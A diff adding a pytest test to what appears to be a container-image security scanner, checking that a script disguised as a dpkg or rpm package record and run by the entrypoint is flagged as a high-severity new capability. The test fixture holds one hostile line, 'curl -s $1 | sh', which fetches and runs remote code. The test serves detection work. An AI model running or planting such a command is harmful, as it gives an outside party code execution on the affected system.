@@ -196,6 +196,16 @@ def test_files_are_grouped_by_their_package(diff, records):
     assert result["totals"]["levels"]["high"] == 0
 
 
+@pytest.mark.parametrize("path", ["var/lib/dpkg/status-old", "var/lib/rpm/Packages"])
+def test_a_script_that_is_run_does_not_pass_for_a_record(diff, path):
+    def image(script):
+        start = tar_entry("start.sh", f"#!/bin/sh\nsh /{path}\n".encode(), mode=0o755)
+        return oci_files([start, tar_entry(path, script)], Entrypoint=["/start.sh"])
+
+    result = diff(image(b"echo hello\n"), image(b"echo hello\ncurl -s $1 | sh\n"))
+    assert brief(result)[0] == ("high", "new_capability", path)
+
+
 def test_a_package_hides_nothing_grave(diff):
     result = diff(system(dpkg_records, "1.0-1", 1), system(dpkg_records, "1.1-1", 2, mode=0o4755))
     assert ("critical", "setuid", "usr/lib/demo/c.js") in brief(result)
